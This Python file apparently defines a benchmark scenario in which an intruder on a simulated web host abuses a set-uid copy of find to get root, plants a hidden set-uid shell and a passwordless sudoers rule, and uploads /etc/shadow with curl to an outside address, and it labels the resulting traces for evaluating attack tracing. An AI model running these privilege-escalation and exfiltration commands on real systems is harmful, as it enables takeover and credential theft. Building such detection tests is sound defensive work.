"""An intruder with an unprivileged login finds a set-uid copy of find, starts a root shell with it, and keeps root."""

from bench.stories.guest.logins import ANY_HOST_CHORES, CHORE_FILES, SSHD, Login
from bench.stories.guest.machine import sh
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

FINDER, ROOT_SHELL, GRANT = "/usr/local/bin/sweep", "/var/tmp/.b", "/etc/sudoers.d/app"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    sh(f"install -m 4755 /usr/bin/find {FINDER}")
    drop = stage.address()

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        with Login(stage.address(), "app@web1") as intruder:
            intruder.do_chores(stage.random, ANY_HOST_CHORES, 2)
            intruder.type("sudo -n -l; find /usr/local/bin /opt -perm -4000")
            intruder.type(f"""sweep /etc/hosts -exec bash -p -c 'install -m 4755 /usr/bin/dash {ROOT_SHELL}' \\;""")
            intruder.type(f"""{ROOT_SHELL} -p -c 'echo "app ALL=(ALL) NOPASSWD: ALL" >{GRANT}'""")
            intruder.type(f"sudo curl -s -T /etc/shadow http://{drop}/")
        stage.world.await_requests(drop)

    roles = {
        "login": intruder.shell.connection,
        "shell": intruder.shell.process,
        "set-uid find": process("sweep"),
        "bash": process("bash", "bash -p *"),
        "install": process("install"),
        "copy": file(ROOT_SHELL),
        "root shell": process(".b"),
        "grant": file(GRANT),
        "hashes": file("/etc/shadow"),
        "curl": process("curl"),
        "drop": connection(drop),
    }
    login = Step("login", "shell", SSHD)
    rise = [
        *chain("shell", "set-uid find", "bash", "install", "copy", "root shell", "grant"),
        Step("shell", "root shell"),
    ]
    theft = [Step("shell", "curl", ("sudo",)), Step("curl", "drop")]
    return Truth(
        roles,
        [
            Trace("backward", f"file:{GRANT}", [login, *rise], entry=("login",), fallback="root shell"),
            Trace("backward", f"ip:{drop}", [login, *theft, Step("hashes", "curl")], entry=("login",), fallback="curl"),
            Trace("forward", f"ip:{intruder.shell.client_ip}", [login, *rise, *theft], cleans_up=True),
        ],
        leftovers=("copy", "grant"),
        by_products=CHORE_FILES,
    )
